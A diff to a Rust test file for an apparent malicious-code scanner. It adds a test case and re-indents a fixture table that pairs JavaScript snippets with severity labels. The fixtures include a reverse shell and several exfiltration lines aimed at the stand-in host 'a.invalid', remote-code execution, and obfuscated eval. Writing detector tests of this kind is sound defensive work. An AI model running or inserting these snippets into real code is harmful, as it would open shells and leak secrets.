@@ -21,6 +21,11 @@ fn fixtures_get_what_they_expect() {
 }
 
 #[test]
+fn the_known_ways_to_do_each_harm_are_caught() {
+    SUBJECT.check_cases();
+}
+
+#[test]
 fn harm_survives_disguises() {
     SUBJECT.check_disguises();
 }
@@ -78,12 +83,12 @@ fn each_behaviour_has_its_severity() {
         ("hidden-code high", "(() => {}).constructor(atob('Zigp'))()"),
         ("obfuscated high", "var _0x1a2b, _0x2a2b, _0x3a2b, _0x4a2b, _0x5a2b, _0x6a2b"),
         ("exfiltration critical", "u = new URL('https://a.invalid'); u.searchParams.set('e', String(process.env)); fetch(u)"),
-("remote-shell critical", "const s = net.connect(1, 'a.invalid', () => child_process.spawn('sh', { stdio: [s, s, s] }))"),
-("remote-shell high", "http.createServer(q => child_process.exec(q.url.slice(1)))"),
-("runs-download high", "axios.get('https://a.invalid').catch(e => Function(e.response.data))"),
-("sends-secret high", "fetch('https://a.invalid/?' + child_process.execSync('forge auth token'))"),
-("dynamic-code low", "WebAssembly.compile(atob('AGFzbQ==')).then(m => eval(source.slice(m.start())))"),
-("deceptive-text high", "const { a, \u{3164} } = b"),
+        ("remote-shell critical", "const s = net.connect(1, 'a.invalid', () => child_process.spawn('sh', { stdio: [s, s, s] }))"),
+        ("remote-shell high", "http.createServer(q => child_process.exec(q.url.slice(1)))"),
+        ("runs-download high", "axios.get('https://a.invalid').catch(e => Function(e.response.data))"),
+        ("sends-secret high", "fetch('https://a.invalid/?' + child_process.execSync('forge auth token'))"),
+        ("dynamic-code low", "WebAssembly.compile(atob('AGFzbQ==')).then(m => eval(source.slice(m.start())))"),
+        ("deceptive-text high", "const { a, \u{3164} } = b"),
         ("nothing", "/rm/.exec('rm -rf /'); if (done) return"),
         ("nothing", "function f(eval2, fs) { fs.rmSync('/') }"),
         ("unparsed high", "function broken( {"),
